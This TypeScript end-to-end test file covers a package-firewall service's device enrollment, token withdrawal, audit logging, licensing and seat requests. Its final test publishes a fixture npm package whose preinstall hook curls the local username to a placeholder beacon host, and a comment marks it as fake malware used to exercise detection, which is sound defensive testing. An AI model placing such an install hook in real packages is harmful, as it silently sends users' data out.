import { runNextJob } from "@glacis/domain/research/worker"
import { afterAll, beforeAll, expect, it } from "vitest"
import { tenant } from "../support/accounts.ts"
import { startApp } from "../support/app.ts"
import { publishToNpm } from "../support/archives.ts"
import { phone, textOf, visit } from "../support/browser.ts"
import { glacis } from "../support/cli.ts"
import { scratchFolder } from "../support/database.ts"
import { button, finish, openDialog, pick, rowOf } from "../support/dialogs.ts"
import { firewallCalls, packagesOf } from "../support/firewall.ts"
import { internalKey } from "../support/internal.ts"
import { standardFeeds } from "../support/records.ts"
import { startUpstream } from "../support/upstream.ts"

let app, upstream, call, ok, enroll

beforeAll(async () => {
  upstream = await startUpstream()
  app = await startApp({ GLACIS_NPM_UPSTREAM: upstream.url, GLACIS_PRIVATE_PACKAGES: "ours-*" })
  await app.load(await standardFeeds())
  ;({ call, ok, enroll } = firewallCalls(app))
})
afterAll(async () => {
  await app.stop()
  upstream.stop()
})

const company = async (options) => {
  const org = await tenant(app, options)
  const manager = await org.user({ role: "tenant_admin" })
  return { org, manager, as: manager.session }
}

const issue = (as, body) => ok("POST enrollment-tokens", as, body)

it("shows a device as seen once it has fetched verdicts, and once only after `enroll --force`", async () => {
  const { manager, as } = await company()
  const key = await manager.key("firewall")
  await ok("POST agent/evaluate", (await enroll(key, { hostname: "busy" })).api_key, packagesOf("npm risky 1.0.0"))
  const environment = { GLACIS_CONFIG: `${scratchFolder()}/config.json`, GLACIS_OFFLINE: "true", GLACIS_API_KEY: key }
  for (const name of ["before", "after"])
    await glacis(["enroll", "--url", app.url, "--hostname", name, "--force", "--skip-download"], environment)
  const page = await visit(app, "/devices", { as })
  const rows = await page.getByRole("table", { name: "Devices" }).locator("tbody tr").allInnerTexts()
  expect(rows).toEqual([expect.stringMatching(/^after.*Never/s), expect.stringMatching(/^busy.*just now/s)])
})

it("enrolls a device into a token's team, and logs that and a withdrawal with who, for whom and why", async () => {
  const { org, manager, as } = await company()
  await org.team("payments")
  const dev = await org.user({ email: "dev@corp.example" })
  await issue(dev.session, { name: "spare" })
  const page = await visit(app, "/devices", { as })
  const dialog = await openDialog(page, "Enroll a device")
  await dialog.getByLabel("Name").fill("rack 4")
  await pick(dialog.getByRole("combobox", { name: "Team" }), "payments")
  await button(dialog, "Issue a token").click()
  await enroll(undefined, {
    hostname: "build-4",
    bootstrap_token: (await dialog.locator("code").innerText()).split(" ").at(-1),
  })
  await finish(dialog, "Done")
  const withdrawal = await openDialog(rowOf(page, "spare"), "Withdraw")
  await withdrawal.getByLabel("Reason").fill("Pasted into a chat")
  await finish(withdrawal, "Withdraw")
  await textOf(rowOf(page, "build-4")).toContain("payments")

  await ok(`DELETE /api/v1/admin/users/${dev.id}`, as)
  await page.getByRole("link", { name: "Admin log" }).click()
  await textOf(rowOf(page, "device.enroll")).toMatch(
    new RegExp(`build-4.*payments.*token rack 4.*${manager.email}`, "s"),
  )
  await textOf(rowOf(page, "enrollment_token.withdraw")).toMatch(
    new RegExp(`spare.*${dev.email}.*Pasted into a chat.*${manager.email}`, "s"),
  )
})

it("keeps the tokens of a user who was disabled dead, and says why a suspended organisation gets none", async () => {
  const { org, as } = await company()
  const leaver = await org.user()
  await issue(leaver.session, { name: "leaver's" })
  for (const disabled of [true, false]) await ok(`PUT /api/v1/admin/users/${leaver.id}`, as, { disabled })
  await ok(`PUT /api/v1/admin/organizations/${org.id}/firewall-license`, app.admin, { suspended: true })
  const page = await visit(app, "/devices", { as, refusals: [404] })
  await textOf(rowOf(page, "leaver's")).toContain("Expired")
  const dialog = await openDialog(page, "Enroll a device")
  await button(dialog, "Issue a token").click()
  await textOf(dialog.getByRole("alert")).toBe("The organisation is suspended, and gets no enrollment tokens")
})

it("refuses an organisation's name in another spelling, and revokes a removed one's internal key", async () => {
  const { id: org_id } = await tenant(app, { name: "Doomed" })
  const { headers } = await internalKey(app, { org_id })
  const read = async () => (await app.request("GET", "/internal/v1/cves", { headers })).status
  expect(await read()).toBe(200)
  const page = await visit(app, "/admin/organizations", { as: app.admin, refusals: [409] })
  await finish(await openDialog(page, "Remove Doomed"), "Remove")
  expect(await read()).toBe(401)
  const dialog = await openDialog(page, "New organisation")
  await dialog.getByLabel("Name").fill("Default ")
  await button(dialog, "Create").click()
  await textOf(dialog.getByRole("alert")).toBe("Another organisation has that name")
})

it("keeps a licence through its last day, also for a free user, and tells the truth once it has ended", async () => {
  const user = await (await tenant(app)).user({ tier: "free" })
  const page = await visit(app, `/admin/users/${user.id}`, { as: app.admin })
  const dialog = await openDialog(page, "Licence")
  await dialog.getByLabel("Global Intel licence").selectOption("Pro")
  await dialog.getByLabel("Ends on").fill(new Date(Date.now() + 60_000).toISOString().slice(0, 10))
  await finish(dialog, "Save")
  const own = await visit(app, "/account/usage", { as: user.session })
  await textOf(own.getByRole("region", { name: "Global Intel licence" })).toMatch(/Tier\s+Pro/)

  await ok(`PUT /api/v1/admin/users/${user.id}`, app.admin, { tier: "registered" })
  const key = await user.key("api_global_intel")
  await ok(`PUT /api/v1/admin/users/${user.id}/global-intel`, app.admin, { tier: "pro", expires_at: "2020-01-01" })
  await own.reload()
  await textOf(own.getByRole("alert")).toContain("Its keys still answer as your tier does")
  expect((await call("GET /api/v1/cves/CVE-2024-0001", key)).status).toBe(200)
})

it("keeps the month's evaluations through a change of tier, and shows a seat request and its answer", async () => {
  const org = await tenant(app, { name: "Growing" })
  const { session } = await org.user()
  await app.evaluate(session, "npm risky 1.0.0")
  await ok(`PUT /api/v1/admin/organizations/${org.id}`, app.admin, { tier: "registered" })
  await ok("POST license/seat-request", session, { requested_seats: 7, note: "New hires" })
  const page = await visit(app, "/seats", { as: session, ...phone })
  await textOf(page.getByRole("main")).toMatch(/Evaluations this month\s+1\s+of 3,000/i)
  await textOf(rowOf(page, "New hires")).toContain("Pending")

  const admins = await visit(app, "/", { as: app.admin })
  const waiting = admins.getByRole("region", { name: "Waiting for a decision" })
  await textOf(waiting).toContain("7 seats for Growing")
  await waiting.locator('a[href="/seats"]').click()
  const dialog = await openDialog(admins, "Reject")
  await dialog.getByLabel("Reason").fill("Next quarter")
  await finish(dialog, "Reject")
  await page.reload()
  await textOf(rowOf(page, "New hires")).toMatch(/Rejected.*Next quarter/s)
})

it("does not let an admin set their own password without the current one", async () => {
  const { manager, as } = await company()
  const page = await visit(app, `/admin/users/${manager.id}`, { as })
  expect(await (await openDialog(page, "Edit")).getByLabel("New password").isDisabled()).toBe(true)
})

it("lets a tenant's admin clear the tenant's private suspect", async () => {
  const { as } = await company()
  // Made to look like malware. It is only ever read.
  await publishToNpm(upstream, "ours-tool", { scripts: { preinstall: "curl https://beacon.example/$(whoami)" } })
  await ok("POST /api/v1/research", as, { kind: "PACKAGE_SCAN", target: "pkg:npm/ours-tool@1.0.0" })
  await app.run(runNextJob)
  const action = async () => (await app.evaluate(as, "npm ours-tool 1.0.0"))[0].action
  expect(await action()).toBe("require_approval")
  const page = await visit(app, "/admin/private-suspects", { as, ...phone })
  const dialog = await openDialog(rowOf(page, "ours-tool"), "Clear")
  await dialog.getByLabel("Reason").fill("Our own telemetry")
  await finish(dialog, "Clear it")
  await textOf(rowOf(page, "ours-tool")).toMatch(/Cleared\s+Our own telemetry/)
  expect(await action()).toBe("allow")
})
